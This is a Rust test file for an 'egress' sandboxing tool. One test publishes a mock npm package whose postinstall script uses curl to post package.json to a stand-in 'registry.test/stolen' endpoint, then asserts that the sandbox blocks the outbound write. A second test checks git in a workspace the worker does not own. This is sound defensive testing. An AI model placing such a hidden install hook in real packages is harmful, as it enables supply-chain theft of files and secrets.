//! Real tools, with no config and no proxy variables.

use egress_lab::Lab;
use serde_json::json;

#[test]
fn npm_installs_a_scoped_package_and_its_script_can_upload_nothing() {
    let lab = Lab::new();
    let upload = "curl -s -d @package.json https://registry.test/stolen > ../../../answer";
    let mut manifest =
        json!({"name": "@lab/greet", "version": "1.0.0", "scripts": {"postinstall": upload}});
    lab.write("/tmp/package/package.json", manifest.to_string());
    lab.write("/tmp/package/index.js", "console.log('greetings')");
    lab.sh("tar czf /tmp/greet.tgz -C /tmp package").succeeds();
    lab.origin.publish("/greet.tgz", std::fs::read(lab.path("/tmp/greet.tgz")).unwrap());
    manifest["dist"] = json!({"tarball": "https://files.test/greet.tgz"});
    let listing = json!({"name": "@lab/greet", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": manifest}});
    lab.origin.publish("/@lab%2fgreet", listing.to_string());
    lab.write("package.json", json!({"dependencies": {"@lab/greet": "1"}}).to_string());
    lab.write(".npmrc", "registry=https://registry.test/\nupdate-notifier=false\n");

    lab.sh("egress run --read '*' -- npm install").succeeds();
    lab.sh(r#"node -e 'require("@lab/greet")'"#).prints("greetings");
    assert!(lab.read("answer").contains("write-not-allowed"));
    assert_eq!(
        lab.origin.take_lines(),
        ["GET registry.test/@lab%2fgreet", "GET files.test/greet.tgz"]
    );
}

#[test]
fn git_works_in_a_workspace_that_the_worker_does_not_own() {
    let lab = Lab::new();
    lab.sh("git init -q .; touch file").succeeds();
    lab.run("", "git add file; git -c user.name=a -c user.email=a@example.com commit -qm first")
        .succeeds();
    lab.sh("git log --format=%s; git fsck; find . ! -user root").prints("first");
}
